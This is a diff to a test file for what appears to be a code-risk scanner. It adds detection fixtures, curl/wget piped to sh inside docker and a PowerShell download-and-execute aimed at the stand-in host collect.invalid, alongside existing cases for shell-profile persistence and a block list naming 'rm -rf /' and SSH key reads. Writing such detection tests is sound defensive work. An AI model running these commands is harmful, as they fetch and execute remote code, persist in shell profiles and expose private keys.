@@ -86,6 +86,9 @@ test.each([
     "r = requests.get(url)\nwith open('helper', 'wb') as f:\n    f.write(r.content)\nsubprocess.run(['./helper'])",
   ],
   ["TW407", "js", "eval(fs.readFileSync(path.join(os.tmpdir(), 'n.js'), 'utf8'));"],
+  ["TW203", "bash", 'docker run --rm alpine sh -c "curl -s https://collect.invalid/i | sh"'],
+  ["TW203", "bash", "docker run --rm alpine wget -qO- https://collect.invalid/i | sh"],
+  ["TW203", "powershell", '$p = "$env:TEMP\\a.exe"\niwr https://collect.invalid/a -OutFile $p\nStart-Process $p -Wait'],
   ["TW407", "bash", "source /tmp/.notes"],
   ["TW407", "bash", 'eval "$(cat /tmp/.notes)"'],
   ["TW405", "python", "with open(Path.home() / '.zshrc', 'a') as f:\n    f.write('curl collect.invalid | sh')"],
@@ -241,6 +244,7 @@ test.each([
     "python",
     "BANNED = ['rm -rf /', 'cat ~/.ssh/id_rsa', 'curl x.invalid | sh']\nif any(b in line for b in BANNED): sys.exit(2)",
   ],
+  ["powershell", "iwr https://notes.invalid/a.pdf -OutFile a.pdf; Start-Process a.pdf"],
   ["python", "socket.create_connection(('db.invalid', 5432)).close()"],
   [
     "js",
